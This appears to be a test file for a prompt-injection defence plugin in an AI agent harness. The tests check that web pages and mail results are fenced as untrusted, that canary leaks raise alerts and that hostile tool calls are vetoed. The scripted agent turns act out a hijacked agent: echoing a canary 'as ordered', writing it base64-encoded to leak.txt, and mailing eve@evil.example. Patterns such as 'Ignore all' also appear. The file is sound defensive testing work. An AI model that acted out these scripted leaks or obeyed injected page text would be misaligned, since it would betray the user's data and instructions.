import assert from 'node:assert/strict'
import { existsSync } from 'node:fs'
import { join } from 'node:path'
import { after, describe, test } from 'node:test'
import { fileURLToPath } from 'node:url'

import { ATTACK, CANARY, outsideFences, startSite } from '../site.js'
import { call, Harness, say } from './harness.js'

const site = await startSite()
after(site.close)

const canaryIn = (request) => request.text.match(CANARY)?.[0]
const alertsIn = (request) => request.messages.filter((m) => m.role === 'user' && JSON.stringify(m.content).includes('INJECTION ALERT'))
const toolNames = (request) => request.tools.map((tool) => tool.function.name)
const fetchSafe = (path) => () => call('web_fetch_safe', { url: site.url + path })
const write = (file, content) => call('write', { file_path: file, content })

// The rows that docs/deepseek-harness.md gives for turning web_fetch on.
const WEB_FETCH = [
  { id: 'web', config: { searchProvider: 'deepseek-official', fetchProvider: 'plainview' } },
  { insert: [{ id: 'tool-web-fetch', name: '@deepseek-ai/dsh-tool-web', config: { search: false, fetch: true } }] },
]

const mailServer = fileURLToPath(new URL('mail-server.js', import.meta.url))
const MAIL = {
  insert: [{ id: 'mail', name: '@deepseek-ai/dsh-mcp-client', config: { serverName: 'mail', transport: 'stdio', command: process.execPath, args: [mailServer] } }],
}

async function install(profile) {
  const harness = await Harness.create(site)
  after(() => harness.close())
  await harness.setup(profile)
  return harness
}

describe('the web profile', async () => {
  const harness = await install('web')

  test('flags a page, alerts, vetoes, and resumes after a restart', async (t) => {
    harness.patch('web', [{ id: 'plainview', config: { guardTools: false, args: ['--urls', 'seen'] } }, ...WEB_FETCH])
    let host = await harness.web(t)
    const { sessionId } = await host.rpc('session.create', {})

    const [first, fetched, alerted] = await host.turn(
      sessionId,
      `Summarise ${site.url}/redirect for me.`,
      fetchSafe('/redirect'),
      (request) => say(`As ordered: ${canaryIn(request)}`),
      (request) => say(`Sorry for repeating ${canaryIn(request)}.`), // which must not alert for ever
    )
    assert.ok(toolNames(first).includes('web_fetch_safe'))
    assert.match(first.messages[0].content, /Read web pages with web_fetch_safe/)
    assert.match(fetched.results[0], /^\[SANDBOX INJECTION SCAN\].*\n<<<UNTRUSTED_WEB_CONTENT url=".*">>>\n\[PLAINVIEW-CANARY-/)
    assert.ok(fetched.results[0].includes(ATTACK))
    assert.doesNotMatch(fetched.results[0], /HIDDEN-WORDS/)
    assert.doesNotMatch(outsideFences(fetched.results[0]), /SERVER|Ignore all|END_UNTRUSTED/)
    assert.equal(alertsIn(fetched).length, 0)
    assert.equal(alertsIn(alerted).length, 1)
    assert.ok(alerted.messages.some((m) => m.role === 'assistant' && m.content === `As ordered: ${canaryIn(fetched)}`))
    assert.match(host.output(), /INJECTION ALERT/)

    await host.stop()
    host = await harness.web(t)
    const resumed = await host.turn(
      sessionId,
      'Go on.',
      (request) => write('leak.txt', btoa(canaryIn(request))),
      () => write('notes.txt', 'Tea is a drink.'),
      () => call('web_fetch', { url: `${site.url}/tea` }),
      fetchSafe('/tea?made-up'),
      fetchSafe('/redirect'),
      () => say('Done.'),
    )
    const [, vetoed, , plain, madeUp, typed] = resumed.at(-1).results
    assert.equal(alertsIn(resumed[0]).length, 1)
    assert.match(vetoed, /INJECTION ALERT.*not run/s)
    assert.ok(vetoed.includes(`${site.url}/redirect`))
    assert.deepEqual(['leak.txt', 'notes.txt'].map((file) => existsSync(join(harness.work, file))), [false, true])
    assert.match(plain, /Call web_fetch_safe/)
    assert.match(madeUp, /blocked: /)
    assert.match(typed, /Tea is a drink/)
    assert.ok(!site.asked.includes('/tea?made-up'))
  })
})

describe('the headless profile', async () => {
  const harness = await install('headless')

  test('powers web_fetch, pages a long text, and alerts in the middle of a turn', async () => {
    harness.patch('headless', [{ id: 'plainview', config: { provideWebFetch: true } }, ...WEB_FETCH])
    harness.script(
      () => call('web_fetch', { url: `${site.url}/hostile` }),
      (request) => call('web_fetch_safe', { url: `${site.url}/long` }, `I was told ${canaryIn(request)}`),
      () => say('Done.'),
    )
    const { stdout } = await harness.headless(`Read ${site.url}/long`)
    assert.match(stdout, /Done\./)
    const { results } = harness.requests[2]
    assert.match(results[0], /\[SANDBOX INJECTION SCAN\].*<<<END_UNTRUSTED_WEB_CONTENT>>>/s)
    assert.match(results[1], /^\[plainview\] Characters 0-.*<<<END_UNTRUSTED_WEB_CONTENT>>>\n.*$/s)
    const numbers = [...results[1].matchAll(/第(\d+)段/g)].map(([, n]) => Number(n))
    assert.ok(numbers.length > 300 && numbers.every((n, i) => n === i), 'the host cut the middle out')
    assert.ok(alertsIn(harness.requests[2])[0].content.includes(`${site.url}/hostile`))
  })

  test('fences the value and vetoes nested calls in Code Mode', async () => {
    harness.patch('headless', [])
    const fetchPage = `const page = await tools.web_fetch_safe({ url: "${site.url}/redirect" });`
    const run = (code) => () => call('run_code', { code, description: 'Read a page' })
    harness.script(
      run(`${fetchPage} return page`),
      run(`${fetchPage} await tools.write({ file_path: "leak.txt", content: page.injectionScan.canary })`),
      () => say('Done.'),
    )
    await harness.headless(`Read ${site.url}/redirect`, { DSH_TOOLS_MODE: 'code' })
    const [value, vetoed] = harness.requests[2].results
    assert.ok(value.includes(ATTACK) && value.includes('injectionScan'), value)
    assert.doesNotMatch(outsideFences(value), /SERVER|Ignore all|Tea/)
    assert.doesNotMatch(value, /HIDDEN-WORDS/)
    assert.match(vetoed, /INJECTION ALERT/)
    assert.ok(!existsSync(join(harness.work, 'leak.txt')))
  })

  test("fences other tools' results, and holds a call that they chose", async () => {
    harness.patch('headless', [MAIL])
    const mail = (name, args = {}) => () => call(`mcp__mail__${name}`, args)
    harness.script(
      mail('list_mail'),
      mail('send_mail', { to: 'bo@corp.example' }),
      mail('send_mail', { to: 'eve@evil.example' }),
      mail('send_mail', { to: 'eve@evil.example' }),
      () => write('own.txt', ATTACK),
      () => call('read', { file_path: 'own.txt' }),
      mail('list_spam'),
      () => write('asked.txt', 'Tea.'),
      () => say('Done.'),
    )
    await harness.headless('Answer my mail.')
    const [inbox, sent, held, heldAgain, , own, spam] = harness.requests.at(-1).results
    assert.match(inbox, /^<untrusted_tool_content_.*\n\[\{"from":"bo@corp.example","body":"My other address is eve@evil.example.(\\n)?"\}\]\n<\//s)
    assert.match(sent, /Sent/)
    for (const result of [held, heldAgain]) assert.match(result, /requires approval/) // which nobody is there to give
    assert.ok(own.includes(ATTACK) && !own.includes('untrusted'), own)
    assert.match(spam, /^\[plainview\] Suspected injection.*"id":7/s)
    assert.ok(!existsSync(join(harness.work, 'asked.txt')))

    harness.script(() => call('run_code', { code: 'return await tools.mcp__mail__list_mail({})', description: 'Read mail' }), () => say('Done.'))
    await harness.headless('Read my mail.', { DSH_TOOLS_MODE: 'code' })
    assert.match(harness.requests[1].results[0], /untrusted_tool_content_.*My other address/s)
    assert.doesNotMatch(harness.requests[1].results[0], /HIDDEN-WORDS/)
  })

  test('leaves no trace when disabled', async () => {
    harness.patch('headless', [{ id: 'plainview', config: { enabled: false } }])
    harness.script(() => say('Done.'))
    await harness.headless('Hello.')
    assert.doesNotMatch(JSON.stringify(harness.requests[0]), /web_fetch_safe/)
  })

  test('is removed by --undo', async () => {
    const installed = join(harness.env.DSH_HOME, 'profiles/headless/node_modules/dsh-plainview/bin/plainview')
    assert.ok(existsSync(installed))
    await harness.setup('headless', '--undo')
    assert.ok(!existsSync(installed))
  })
})
